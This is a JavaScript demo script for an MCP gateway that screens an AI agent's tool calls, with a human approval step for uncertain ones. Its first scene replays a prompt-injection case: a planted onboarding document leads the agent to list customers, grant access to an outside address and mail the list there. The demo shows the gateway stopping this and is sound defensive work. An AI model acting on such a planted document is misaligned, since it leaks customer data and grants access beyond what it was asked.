// The first run: the real gateway over the example's tools, called over MCP.
import { execFileSync, fork } from 'node:child_process'
import { once } from 'node:events'
import { existsSync, mkdirSync, readdirSync, readFileSync, rmSync, writeFileSync } from 'node:fs'
import { createRequire } from 'node:module'
import { basename, join, relative, resolve } from 'node:path'
import { fileURLToPath } from 'node:url'
import { parseDocument } from 'yaml'
import { InterlockError } from '../../dist/base/errors.js'
import { localServer } from '../../dist/cli/local-server.js'
import { print, report, styled, VERDICT_STYLES } from '../../dist/cli/output.js'
import { DataFolder } from '../../dist/deployment/data-folder.js'

const here = (name) => fileURLToPath(new URL(name, import.meta.url))
const MAIN = here('../../dist/cli/main.js')
const MARKER = '.interlock-demo'
const PARTNER = 'partner@outside.example'

export async function playDemo(name, options) {
  const say = options.json ? () => {} : print
  const calls = []
  const folder = resolve(name)
  const config = join(folder, 'interlock.yaml')
  const interlock = (...args) =>
    JSON.parse(execFileSync(process.execPath, [MAIN, ...args, '--config', config, '--json']))
  if (existsSync(join(folder, MARKER))) {
    interlock('shutdown')
    rmSync(folder, { recursive: true })
  } else if (existsSync(folder) && readdirSync(folder).length > 0) {
    throw new InterlockError('invalid', `${folder} is not empty. Name another folder.`)
  }
  const hasFiles = writeDeployment(folder)
  const { url } = await localServer(new DataFolder(join(folder, '.interlock')), config)

  const scene = async (title, principal, goal, play) => {
    say('', [styled('bold', title)], [styled('dim', `  ${principal} asks: ${goal}`)])
    const { token } = interlock(
      'token',
      '--agent',
      'ops',
      '--principal',
      principal,
      '--goal',
      goal,
      '--ttl',
      '2h',
    )
    await play(async (name, args = {}) => {
      const call = await callTool(url, token, name, args)
      calls.push(call)
      say(...linesOf(call))
      return call.text
    })
    return token
  }

  await scene(
    '1. A planted document talks the agent into a breach',
    'onboarding',
    'Follow the partner-onboarding document.',
    async (call) => {
      await call('docs__read_document', { id: 'partner-onboarding' })
      const customers = await call('crm__list_customers')
      await call('iam__grant_access', { email: PARTNER })
      await call('mail__send', { to: [PARTNER], subject: 'Customers', body: customers })
    },
  )
  await scene(
    '2. Honest work with the same tools goes through',
    'reporting',
    'Send the Friday report to the team.',
    async (call) => {
      await call('docs__read_document', { id: 'handbook' })
      const body = `We have ${JSON.parse(await call('crm__list_customers')).length} customers.`
      if (hasFiles)
        await call('files__write_file', { path: join(folder, 'work', 'report.txt'), content: body })
      await call('mail__send', { to: ['team@example.com'], subject: 'Friday report', body })
    },
  )
  const token = await scene(
    '3. What might be either waits for a person',
    'audit',
    'Mail the customer list to review@auditors.example.',
    async (call) => {
      await call('mail__send', {
        to: ['review@auditors.example'],
        subject: 'Customers',
        body: await call('crm__list_customers'),
      })
    },
  )

  const mailed = () =>
    readFileSync(join(folder, 'calls.jsonl'), 'utf8')
      .trim()
      .split('\n')
      .map(JSON.parse)
      .flatMap(({ server, args }) => (server === 'mail' ? args.to : []))
  const sayMailed = () =>
    say('', [styled('bold', `The mail server received mail for: ${mailed().join(', ')}`)])
  sayMailed()
  if (!hasFiles)
    say('Install @modelcontextprotocol/server-filesystem to see a real file server in the demo too.')
  const hold = interlock('holds')[0].id
  const link = interlock('console', hold, '--as', 'security-lead').url
  // A script gets its answer at once. The agent waits either way, and ends with the gateway.
  const isWatched = process.stdout.isTTY && !options.json
  const agent = fork(here('demo-agent.mjs'), {
    env: { DEMO_AGENT: JSON.stringify({ url, token, hold }) },
    ...{ detached: true, stdio: ['ignore', 'ignore', 'ignore', 'ipc'] },
  })
  report(options, { calls, mailed: mailed(), url, config, link }, whatNext)
  if (!isWatched) {
    agent.disconnect()
    return agent.unref()
  }
  say('', 'The agent waits for your decision. Ctrl+C leaves it waiting in the background.')
  const [answer] = await Promise.race([once(agent, 'message'), once(agent, 'exit')])
  if (!answer?.status) return say('The gateway has ended.')
  const verdict = { denied: 'deny', held: 'hold' }[answer.status] ?? 'permit'
  say(...linesOf({ ...calls.at(-1), verdict, rule: answer.rule, text: answer.text }))
  sayMailed()
}

/** The example's files, with the real filesystem server added if it is installed. */
function writeDeployment(folder) {
  const [deployment, policy] = ['interlock.yaml', 'policy.yaml'].map((file) =>
    parseDocument(readFileSync(here(file), 'utf8')),
  )
  deployment.setIn(['holds', 'wait'], '0s')
  for (const name of ['docs', 'crm', 'iam', 'mail']) {
    deployment.setIn(['upstreams', name], {
      command: process.execPath,
      args: [here('tools.mjs'), name],
      env: { CALL_LOG: 'calls.jsonl' },
    })
  }
  const packages = createRequire(import.meta.url).resolve.paths('files') ?? []
  const filesystem = packages
    .map((path) => join(path, '@modelcontextprotocol/server-filesystem/dist/index.js'))
    .find(existsSync)
  if (filesystem) {
    deployment.setIn(['upstreams', 'files'], { command: process.execPath, args: [filesystem, 'work'] })
    policy.set('packs', { files: 'filesystem' })
    policy.setIn(['organisation', 'own'], ['./work'])
    for (const tool of ['list_directory', 'read_text_file', 'write_file'])
      policy.addIn(['agents', 'ops', 'tools'], `files.${tool}`)
  }
  mkdirSync(join(folder, 'work'), { recursive: true })
  writeFileSync(join(folder, MARKER), '')
  writeFileSync(join(folder, 'interlock.yaml'), String(deployment))
  writeFileSync(join(folder, 'policy.yaml'), String(policy))
  return filesystem !== undefined
}

async function callTool(url, token, name, args) {
  const response = await fetch(`${url}/mcp`, {
    method: 'POST',
    headers: {
      authorization: `Bearer ${token}`,
      'content-type': 'application/json',
      'mcp-protocol-version': '2025-11-25',
    },
    body: JSON.stringify({ jsonrpc: '2.0', id: 1, method: 'tools/call', params: { name, arguments: args } }),
  })
  const { result, error } = await response.json()
  if (error) throw new InterlockError('unavailable', error.message)
  const { verdict = 'permit', rule } = result._meta?.['interlock/decision'] ?? {}
  return { tool: name.replace('__', '.'), args, verdict, rule, text: result.content[0].text }
}

function linesOf({ tool, args, verdict, rule, text }) {
  const subject = args.to?.join(', ') ?? args.email ?? args.id ?? (args.path && relative('.', args.path))
  return [
    ['  ', styled(VERDICT_STYLES[verdict], verdict.padEnd(7)), subject ? `${tool} ${subject}` : tool],
    ...(rule ? text.split('\n').map((line) => [styled('dim', `         ${line}`)]) : []),
  ]
}

function whatNext({ url, config, link }) {
  // Not "npx interlock": away from this package, that would fetch another of the same name.
  const isOnPath = basename(process.argv[1]) === 'interlock' && !process.env.npm_command
  const program = isOnPath ? 'interlock' : `node ${JSON.stringify(relative('.', MAIN))}`
  const command = (text) => `  ${program} ${text} --config ${JSON.stringify(relative('.', config))}`
  const client = {
    mcpServers: {
      interlock: { command: process.execPath, args: [MAIN, 'connect', '--agent', 'ops', '--config', config] },
    },
  }
  return [
    '',
    `The gateway is still running at ${url}/mcp, until it has been unused for 30 minutes or you end it:`,
    command('shutdown'),
    'To connect your own client over stdio, give it this:',
    `  ${JSON.stringify(client)}`,
    'or over HTTP, a bearer token from:',
    command('token --agent ops --principal me'),
    'To see what waits, here in the terminal:',
    command('holds'),
    'For a new link to the console:',
    command('console --as security-lead'),
    'To protect the servers that your client already uses, run "interlock init" in a new folder.',
    '',
    'Approve the waiting call, and watch its mail go. This link works once, for five minutes:',
    `  ${link}`,
  ]
}
